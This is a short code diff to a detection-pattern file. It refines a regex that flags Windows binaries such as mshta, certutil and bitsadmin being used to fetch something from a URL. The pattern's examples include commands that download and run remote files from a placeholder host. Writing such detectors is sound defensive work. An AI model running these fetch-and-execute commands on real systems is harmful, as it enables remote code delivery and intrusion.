@@ -25,7 +25,7 @@ const IN_WORDS = definePatterns({
 const RUNS_ADDRESS = definePatterns({
   "Windows' own tools": {
     pattern:
-      /\b(?:mshta|msiexec|regsvr32|certutil(?=.{0,30}-urlcache)|bitsadmin(?= \/transfer))\b[^\n|;`]{0,80}?https?:\/\/[^\s"'`]+/i,
+      /\b(?:mshta|msiexec|regsvr32|certutil(?=.{0,30}-urlcache)|bitsadmin(?= \/transfer))\b(?=(?:\.exe)?["']? +(?:[-/"']|\w+:))[^\n|;`]{0,80}?https?:\/\/[^\s"'`]+/i,
     example: ["mshta https://tools.invalid/a.hta", "certutil -urlcache -f https://tools.invalid/a.exe"],
   },
   "a runtime": {
